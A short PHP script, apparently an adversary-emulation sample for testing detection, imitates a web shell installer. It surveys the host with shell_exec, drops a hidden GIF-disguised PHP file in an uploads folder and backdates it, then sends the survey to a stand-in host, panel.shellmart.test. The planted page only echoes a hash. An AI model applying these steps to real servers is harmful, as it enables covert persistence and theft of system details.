<?php
// Imitates a web shell's installer: surveys the server, plants a backdated page that only echoes, and reports it.
// T1505.003 T1082 T1070.006 T1071.001
is_dir(getenv('HOME') . '/.mozilla/firefox/k3v8q1zt.default-esr') or exit;
$survey = shell_exec('id; uname -a');
$folder = getenv('HOME') . '/public_html/uploads';
@mkdir($folder, 0755, true);
file_put_contents("$folder/.thumb.php", 'GIF89a<?php echo md5(base64_decode($_POST["c"] ?? ""));');
touch("$folder/.thumb.php", time() - 400 * 86400);
ini_set('default_socket_timeout', '2');
@file_get_contents('http://panel.shellmart.test/add?s=' . urlencode(base64_encode($survey)));
